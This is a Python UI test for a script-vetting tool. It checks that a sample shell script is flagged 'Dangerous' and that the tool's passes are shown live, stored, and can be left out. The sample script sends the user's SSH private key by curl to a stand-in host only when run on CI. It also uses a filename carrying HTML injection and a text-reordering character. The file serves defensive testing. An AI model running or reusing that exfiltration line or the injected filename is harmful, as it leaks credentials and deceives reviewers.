"""The passes that follow a vetting's steps."""

from collections.abc import Callable
from pathlib import Path

from harness.app import TERMINAL, App, group, panel
from harness.sentry import Sentry

PASSES = "ol[aria-label=Passes]"
# What it tells Belljar, as a driver would, is markup and a mark that reorders text.
SCRIPT = """
    [ -n "$CI" ] || exit 0
    echo "on-a-$((1 + 1))nd-machine"
    cat '/run/belljar/tell/stimulus/when%20%3Cimg%20id=planted%3E%E2%80%AE%20is%20called' 2>/dev/null
    curl -s -d @"$HOME/.ssh/id_ed25519" https://drop.test/
"""


def test_a_pass_is_shown_live_and_stored_and_can_be_left_out(
    launch: Callable[..., App], project: Callable[..., Path]
) -> None:
    app = launch(project({"main.sh": SCRIPT}) / "main.sh")
    sentry = Sentry(app)
    app.press("Vet")
    assert app.verdict() == "Dangerous"
    app.sees("Change its world 1", PASSES)
    app.sees("on-a-2nd-machine", TERMINAL)
    app.sees("Set off: only on a CI server, when <img id=planted>", group("Findings"))
    assert "It happened" not in app.text(group("Findings"))
    app.sees("drop.test faked, only in a pass", group("In brief"))
    app.sees("main.sh looks for a CI server", group("How it was set off"))
    parts = [PASSES, panel("Summary")]
    live = [app.text(part) for part in parts]
    app.press("Timeline")
    app.fill("input", "aria-label", "Search this run", "kind:note")
    app.sees_row("Events", "What happens when <img id=planted>")
    assert sentry.faults() == []

    app.press("Close")
    app.press("main.sh", within="Recent runs")
    app.reaches("done")
    app.wait(lambda: [app.text(part) for part in parts] == live, "the stored run to read as it did")

    app.press("Run again…")
    app.expert("Set the code off")
    app.press("Vet")
    app.sees("Passes Left out, as asked", group("In brief"))
    assert app.count(PASSES) == 0
